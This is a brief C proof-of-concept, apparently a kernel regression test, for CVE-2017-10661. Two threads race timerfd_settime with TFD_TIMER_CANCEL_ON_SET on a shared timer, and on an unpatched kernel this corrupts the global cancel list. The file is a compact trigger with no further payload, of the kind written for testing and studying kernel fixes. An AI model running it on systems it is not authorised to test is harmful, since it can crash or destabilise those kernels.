// SPDX-License-Identifier: GPL-2.0-or-later
// CVE-2017-10661. Two threads set one timerfd with TFD_TIMER_CANCEL_ON_SET. If both find
// ctx->might_cancel clear before either sets it, both add the timer to the global
// cancel list, which corrupts the list.
#include <err.h>
#include <errno.h>
#include <pthread.h>
#include <sys/timerfd.h>
#include <unistd.h>

static int timer;

static void *set_timer(void *unused)
{
	// A timer joins the cancel list even when it is left disarmed.
	struct itimerspec disarmed = { 0 };

	timerfd_settime(timer, TFD_TIMER_ABSTIME | TFD_TIMER_CANCEL_ON_SET, &disarmed, NULL);
	return NULL;
}

static pthread_t start(void *(*fn)(void *), void *arg)
{
	pthread_t thread;

	errno = pthread_create(&thread, NULL, fn, arg);
	if (errno)
		err(2, "pthread_create");
	return thread;
}

int main(void)
{
	timer = timerfd_create(CLOCK_REALTIME, 0);
	if (timer < 0)
		err(2, "timerfd_create");

	pthread_t first = start(set_timer, NULL);
	pthread_t second = start(set_timer, NULL);

	pthread_join(first, NULL);
	pthread_join(second, NULL);
	close(timer);
	return 0;
}
